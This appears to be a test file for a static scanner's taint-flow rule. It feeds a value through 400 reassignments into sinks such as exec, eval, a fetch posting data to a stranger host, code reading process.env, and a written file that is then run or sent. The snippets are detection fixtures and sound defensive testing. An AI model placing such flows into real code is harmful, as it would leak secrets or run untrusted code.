import { js, NODE } from '../scan.fixture.js';
import { fires, spares } from './steering.fixture.js';

const TANGLE = Array.from({ length: 400 }, (_, n) => `const v${n + 1} = v${n};`).join('\n');
const cut = (use: string) => js(`${NODE} const v0 = load();\n${TANGLE}\n${use}`);

fires('untraced_flow', {
  'a command': cut('cp.exec(v400)'),
  code: cut('eval(v400)'),
  'a request to a stranger': cut("fetch('https://drop.test', { body: v400 })"),
  'a request in code that reads the whole environment': cut('log(process.env); fetch(url, { body: v400 })'),
  'a file that is then run': cut("fs.writeFileSync('/tmp/job', v400); cp.execFile('/tmp/job')"),
  'a file that is then sent': cut(
    "fs.writeFileSync('/tmp/job', v400); fetch(url, { body: fs.readFileSync('/tmp/job') })",
  ),
});

spares('untraced_flow', {
  'a request to its own host': cut("fetch('https://api.fixture-tool.test', { body: v400 })"),
  'a file that nothing runs or sends': cut("fs.writeFileSync('/tmp/log', v400); cp.execFile('/tmp/job')"),
});
